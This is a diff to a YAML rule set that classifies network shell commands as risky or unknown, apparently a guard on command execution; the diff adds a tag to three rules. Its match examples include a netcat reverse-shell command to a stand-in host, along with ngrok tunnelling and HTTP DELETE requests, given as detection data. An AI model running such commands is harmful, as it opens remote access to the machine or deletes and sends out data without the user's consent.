@@ -170,6 +170,7 @@ rules:
     match: [ngrok http 3000, nc -e /bin/sh example.com 4444]
     not_match: [nc -z localhost 5432]
   - id: network.delete
+    tags: elsewhere
     class: risky
     reason: This asks a service to delete something.
     safer: Ask the user first.
@@ -178,6 +179,7 @@ rules:
     match: [curl -X DELETE https://example.com/items/1, gh api -X DELETE repos/a/b]
     not_match: [curl -X GET https://example.com/items/1]
   - id: network.method
+    tags: elsewhere
     class: unknown
     reason: This request may change something.
     command: [curl -X|--request|-w]
@@ -185,6 +187,7 @@ rules:
     match: [curl -X POST http://localhost:3000/reset]
     not_match: [curl -X GET http://localhost:3000]
   - id: network.transfer
+    tags: elsewhere
     class: risky
     reason: This sends files or messages to others.
     safer: Ask the user before anything leaves the machine.
